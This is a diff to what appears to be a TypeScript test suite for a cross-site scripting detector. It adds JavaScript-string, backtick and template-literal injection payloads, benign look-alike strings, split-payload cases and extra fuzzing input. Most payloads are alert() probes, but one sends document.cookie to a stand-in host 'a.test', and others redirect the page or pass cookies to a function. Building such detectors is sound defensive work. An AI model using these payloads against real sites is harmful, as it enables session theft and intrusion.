@@ -36,6 +36,36 @@ const INJECTIONS: Record<string, string[]> = {
     '" style="a:expression(go())',
     '" srcdoc="&lt;b>',
   ],
+  backticks: ['`onmouseover=alert(1) ', 'x`><b>', '`;alert(1)//', '`-go(1)-`', 'a`+alert`1`+`'],
+  templates: [`\${alert(1)}`, `a\${b}\${[{a:1},eval(name)]}`, `\${location=name}`],
+  'strings of a script': [
+    "';alert(1)//",
+    '";alert(1);"',
+    "'-alert(1)-'",
+    '"*confirm`1`*"',
+    "'+go(document.cookie)+'",
+    "\\';alert(1)//",
+    "a\\'b';go()//",
+    "');go();('",
+    '"}]};go();/*',
+    "x';alert(1);var a='",
+    "' in alert(1) in '",
+    "'-top['al'+'ert'](1)-'",
+    "';(alert)(1)<!--",
+    "';[1].map(alert)//",
+    "';alert (1)//",
+    "';\\u0061lert(1)//",
+    "';location='//a.test'//",
+    "';throw onerror=alert,1//",
+    "';a+=/'/g;if(a)go()//",
+    "';try{go()}catch(e){}//",
+    "'/**/;/**/go()//",
+    "'\nalert(1)//",
+    "a ';alert(1)//",
+    '";new Image().src="//a.test/"+document.cookie;//',
+    '&apos;-alert(1)-&apos;',
+    '&#39;);go()//',
+  ],
   URLs: [
     'javascript:alert(1)',
     ' \x01JaVa\tScript:go()',
@@ -68,6 +98,22 @@ const ORDINARY: Record<string, string[]> = {
     'JavaScript: The Good Parts (2008)',
     'javascript: closures',
     'data: 12 (raw)',
+  ],
+  quotes: [
+    "the boys' (and girls') rooms",
+    "the players' - print (colour) - edition",
+    "it's f(x) = 2",
+    `5'-6"(approx)`,
+    '"Alert" (2008)',
+    '"a", "b" (c)',
+    '12" + frame(s)',
+    "say 'hi', friend(s)",
+    'call `.open(path)` or `f(x)`',
+    '```js\nf(1)\n```',
+    '["/wiki/Weir_(dam)/"]',
+    '{"a":"f(x)","b":["(",")"]}',
+    "l'été (2020) // d'après",
+    `Hello \${user.name()}`,
   ],
   'inert markup': [
     '<b>bold</b><br>',
@@ -103,6 +149,9 @@ describe('isCrossSiteScripting', () => {
     ['<img ', '<a/b=', 'c onerror=go()>'],
     ['"', ' ', 'onclick="go()'],
     ['" onclick="', ';', 'go()'],
+    ["'", ';', 'go()//'],
+    ["'", '+1', '+go()//'],
+    ['', `\${a}`, `\${alert(1)}`],
     ['java', '\t', 'script:go()'],
     ['&#', '0', '106;avascript:go()'],
   ])('sees %j, padding of %j, %j', (head, padding, tail) => {
@@ -110,7 +159,9 @@ describe('isCrossSiteScripting', () => {
   });
 
   it('never throws', () => {
-    const pieces = fc.constantFrom(...`< </ <a > / = ' " &# &#x 99999999 ; % onload javascript:`.split(' '));
+    const pieces = fc.constantFrom(
+      ...`< </ <a > / = ' " \` \${ } ( /* // \\ &# &#x 99999999 ; % onload javascript:`.split(' '),
+    );
     const values = fc.array(fc.oneof(pieces, fc.constant(' '), fc.fullUnicodeString()), { maxLength: 30 });
     fc.assert(
       fc.property(values, (parts) => typeof isCrossSiteScripting(parts.join('')) === 'boolean'),
